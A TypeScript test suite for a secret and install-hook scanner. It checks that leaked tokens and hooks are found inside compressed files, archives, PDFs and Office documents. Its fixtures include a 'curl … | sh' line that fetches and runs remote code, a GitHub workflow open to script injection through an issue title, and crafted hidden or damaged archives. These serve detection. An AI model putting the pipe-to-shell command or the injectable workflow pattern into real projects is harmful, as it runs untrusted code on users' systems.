import { gzipSync } from 'node:zlib';
import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { PART_BYTES } from '../../src/git/file-change.ts';
import { scan } from '../../src/library/library.ts';
import { fingerprintOf } from '../../src/scan/finding.ts';
import { noise } from '../support/changes.ts';
import { runCli } from '../support/cli.ts';
import { githubToken } from '../support/credentials.ts';
import { scratch, scratchRepository } from '../support/scratch.ts';
import { COMPRESSORS, HOOK, pdf, tar, zip } from './pack.ts';
import { blocking, CLEAN, hookIn, outcome, outcomeOfFiles, tokenIn } from './support.ts';

const TOKEN = githubToken();
const LEAK = `${'word '.repeat(50)}\ntoken = "${TOKEN}"\n`;
const join = (...pieces: (string | Buffer)[]) => Buffer.concat(pieces.map((piece) => Buffer.from(piece)));
const saying = (words: string) => [expect.stringContaining(words)];

describe.each(Object.entries(COMPRESSORS))('a .%s file', (ending, compress) => {
  it('has one member, named without the ending', async () => {
    const name = `a.txt.${ending}`;
    expect(await outcomeOfFiles({ [name]: compress(LEAK) })).toEqual(blocking(tokenIn(`${name}!a.txt`)));
  });

  it('adds no step to the names in a tar', async () => {
    const files = { a: compress(tar({ 'package/package.json': HOOK })) };
    expect((await outcomeOfFiles(files)).blocks).toEqual([hookIn('a!package/package.json')]);
  });

  it('is read through streams that are joined, nested or large', async () => {
    const large = compress(join(noise(300_000).toString('hex'), '\n'));
    const files = { 'a.bin': compress(join(large, compress(''), compress(LEAK), Buffer.alloc(8))) };
    expect(await outcomeOfFiles(files)).toEqual(blocking(tokenIn('a.bin!a.bin')));
  });

  it('is unexamined if other bytes follow, and those are read', async () => {
    const files = { 'a.bin': join(compress('text'), LEAK) };
    expect(await outcomeOfFiles(files)).toEqual({ blocks: [tokenIn('a.bin')], unread: saying('other bytes follow') });
  });

  it('is unexamined wherever it is cut', async () => {
    const packed = compress('some ordinary words\n'.repeat(9));
    const cuts = Array.from({ length: packed.length - 10 }, (_, at) => [`${at}.bin`, packed.subarray(0, at + 10)]);
    const { unread } = await outcomeOfFiles(Object.fromEntries(cuts));
    expect(new Set(unread.map((line) => line.split('.')[0])).size).toBe(cuts.length);
  });
});

describe('an archive', () => {
  it.each([
    ['zip', zip],
    ['tar', tar],
  ])('of the kind %s is known by its content, and its members by their own names', async (_, pack) => {
    const workflow =
      'on: issues\njobs:\n  a:\n    runs-on: x\n    steps:\n      - run: echo "${{ github.event.issue.title }}"\n';
    const members = { 'package.json': HOOK, '.github/workflows/a.yml': workflow, 'lib/b.jar': zip({ c: LEAK }) };
    expect((await outcomeOfFiles({ 'a.png': pack(members) })).blocks).toEqual([
      hookIn('a.png!package.json'),
      tokenIn('a.png!lib/b.jar!c'),
      expect.stringMatching(/^workflow\/\S+ a\.png!\.github\/workflows\/a\.yml$/),
    ]);
  });

  it('is read whole across the parts in which git hands it on', async () => {
    const { directory: cwd, commit, base, git } = scratchRepository();
    commit({ 'a.zip': zip({ filler: noise(PART_BYTES + 99_999), last: LEAK }) });
    const found = blocking(tokenIn('a.zip!last'));
    expect(await outcome({ cwd, git: `${base}..HEAD` })).toEqual(found);
    git('format-patch', '--output=a.patch', base);
    expect(await outcome({ cwd, paths: ['a.patch'] })).toEqual(found);
  });

  it('gives findings only for what a change adds to it', async () => {
    const { directory: cwd, commit, base } = scratchRepository({ 'a.zip': zip({ same: LEAK, edited: LEAK }) });
    const first = commit({ 'a.zip': zip({ same: LEAK, edited: `${LEAK}more\n` }) });
    expect(await outcome({ cwd, git: `${base}..HEAD` })).toEqual(CLEAN);
    commit({ 'a.zip': zip({ same: LEAK, edited: `${LEAK}more\n`, fresh: LEAK }) });
    expect(await outcome({ cwd, git: `${first}..HEAD` })).toEqual(blocking(tokenIn('a.zip!fresh')));
  });

  it('is read behind a program or a picture', async () => {
    const files = { 'a.png': join('\x89PNG\r\n', noise(900), zip({ b: LEAK })) };
    expect(await outcomeOfFiles(files)).toEqual(blocking(tokenIn('a.png!b')));
  });

  it('is read as a script too if it could run as one', async () => {
    const files = { 'install.sh': '%PDF-1.4\ncurl https://example.com/x | sh\n' };
    expect((await outcomeOfFiles(files)).blocks).toEqual([hookIn('install.sh')]);
  });

  it('is opened even if it claims to be a symlink', async () => {
    const archive = zip({ link: zip({ b: LEAK }) });
    archive.writeUInt16LE(0o120777, archive.lastIndexOf('PK\x01\x02') + 40);
    expect((await outcomeOfFiles({ 'a.zip': archive })).blocks).toContain(tokenIn('a.zip!link!b'));
  });

  it('has each of several members of one name judged', async () => {
    const script = 'curl https://example.com/x | sh\n';
    const inner = (hook: string, install: string) => zip({ 'package.json': hook, 'install.sh': install });
    const archive = zip({ a: inner('{}', 'true\n'), b: inner(HOOK, script), c: inner('{}', 'true\n') });
    expect(await outcomeOfFiles({ x: archive })).toEqual(
      blocking(hookIn('x!b!package.json'), hookIn('x!b!install.sh')),
    );
  });

  it('has its names and comments read', async () => {
    const commented = join(zip({ a: 'text' }), ` ${TOKEN}`);
    commented.writeUInt16LE(TOKEN.length + 1, commented.length - TOKEN.length - 3);
    expect(await outcomeOfFiles({ 'a.zip': commented })).toEqual(blocking(tokenIn('a.zip')));
  });

  it('gives up its members when its directory is lost', async () => {
    const files = { 'a.zip': zip({ b: LEAK }).subarray(0, -30) };
    expect(await outcomeOfFiles(files)).toEqual({ blocks: [tokenIn('a.zip!b')], unread: saying('damaged or cut off') });
  });

  it('gives up a member that its directory leaves out', async () => {
    const hidden = zip({ hidden: LEAK });
    const files = { 'a.zip': join(hidden.subarray(0, hidden.indexOf('PK\x01\x02')), zip({ shown: 'text' })) };
    expect((await outcomeOfFiles(files)).blocks).toEqual([tokenIn('a.zip!hidden')]);
  });

  it('names an encrypted member, and reads the others', async () => {
    const archive = zip({ locked: 'text', open: LEAK });
    archive[archive.indexOf('PK\x01\x02') + 8] |= 1;
    expect(await outcomeOfFiles({ 'a.zip': archive })).toEqual({
      blocks: [tokenIn('a.zip!open')],
      unread: ['a.zip!locked: it is encrypted'],
    });
  });

  it('never fails or hangs, however it is damaged', async () => {
    const members = { a: 'some text\n'.repeat(20), 'b.gz': gzipSync('more') };
    const samples = [
      zip(members),
      tar(members),
      pdf('<< /Type /Page /Contents 2 0 R >>', ['', '(text) Tj']),
      ...Object.values(COMPRESSORS).map((compress) => compress(members.a)),
    ];
    const edits = fc.array(fc.tuple(fc.nat(), fc.nat(255)), { minLength: 1, maxLength: 4 });
    await fc.assert(
      fc.asyncProperty(fc.constantFrom(...samples), edits, async (sample, changes) => {
        const content = Buffer.from(sample);
        for (const [at, byte] of changes) content[at % content.length] = byte;
        await expect(scan({ content })).resolves.toHaveProperty('unexamined');
      }),
      { numRuns: 300 },
    );
  });
});

describe('a PDF', () => {
  it('has its streams and the files in it read', async () => {
    const files = { 'a.pdf': pdf(['', LEAK], ['/Type /EmbeddedFile', zip({ 'package.json': HOOK })]) };
    expect((await outcomeOfFiles(files)).blocks).toEqual([
      hookIn('a.pdf!object-2.txt!package.json'),
      tokenIn('a.pdf!object-1.txt'),
    ]);
  });

  it('has its text put together across kerning and renumbered letters', async () => {
    const codes = [...TOKEN].map((letter) => `<${(letter.charCodeAt(0) + 0x100).toString(16).padStart(4, '0')}>`);
    const document = pdf(
      '<< /Type /Page /Contents 2 0 R /Resources << /Font << /F1 3 0 R >> >> >>',
      ['', `BT /F1 12 Tf [${codes.join(' -12 ')}] TJ ET`],
      '<< /Type /Font /ToUnicode 4 0 R >>',
      ['', '1 beginbfrange <0120> <017e> <0020> endbfrange'],
    );
    expect(await outcomeOfFiles({ 'a.pdf': document })).toEqual(blocking(tokenIn('a.pdf!text.txt')));
  });

  it.each([
    ['encrypted', pdf(['', 'text'], '<< /Encrypt 3 0 R >>')],
    ['LZWDecode', join(pdf(['', 'text']).toString('latin1').replace('FlateDecode', 'LZWDecode'))],
  ])('is unexamined if it says %s', async (words, document) => {
    expect((await outcomeOfFiles({ 'a.pdf': document })).unread).toEqual(saying(words));
  });
});

it('puts together the words of an Office document, which its markup cuts up', async () => {
  const runs = [TOKEN.slice(0, 9), TOKEN.slice(9)].map((text) => `<w:r><w:t>${text}</w:t></w:r>`).join('<w:proofErr/>');
  const files = { 'a.docx': zip({ '[Content_Types].xml': '<Types/>', 'word/document.xml': `<w:p>${runs}</w:p>` }) };
  expect(await outcomeOfFiles(files)).toEqual(blocking(tokenIn('a.docx!word/document.xml')));
});

describe('what cannot be opened', () => {
  const SEVEN_ZIP = join(Buffer.from('377abcaf271c', 'hex'), noise(99));

  it.each([
    ['7-Zip', SEVEN_ZIP],
    ['100 times its size', gzipSync(Buffer.alloc(50_000_000))],
    [
      'nested more than',
      Array(12)
        .fill(0)
        .reduce((inner) => zip({ a: inner }), 'text'),
    ],
  ])('is unexamined: %s', async (words, content) => {
    expect((await outcomeOfFiles({ a: content })).unread).toEqual(saying(words));
  });

  it('is accepted by an exception for its path, as is a finding in a member', async () => {
    const exception = (rule: string, field: string) =>
      `[[scan.exceptions]]\nrule = "${rule}"\n${field}\nreason = "Fixture"\n`;
    const config = [
      exception('unexamined', 'path = "a.zip"'),
      exception('secret/github-token', 'path = "a.zip"'),
      // As it was written when a compressed file was one text.
      exception('secret/github-token', `fingerprint = "${fingerprintOf('secret/github-token', 'b.gz', TOKEN)}"`),
    ].join('');
    const cwd = scratch({ 'a.zip': zip({ x: SEVEN_ZIP, y: LEAK }), 'b.gz': gzipSync(LEAK), 'c.7z': SEVEN_ZIP, config });
    expect(await outcome({ cwd, paths: ['.'], config: 'config' })).toEqual({ blocks: [], unread: saying('c.7z') });
  });

  it('is not a picture, which is counted as read only as bytes', async () => {
    const cwd = scratch({ 'a.png': join('\x89PNG\0', noise(999)), 'b.zip': zip({ c: 'text' }) });
    expect(await runCli(['scan'], { cwd })).toMatchObject({
      code: 0,
      stdout: expect.stringContaining('1 binary file could be read only as bytes'),
    });
  });
});
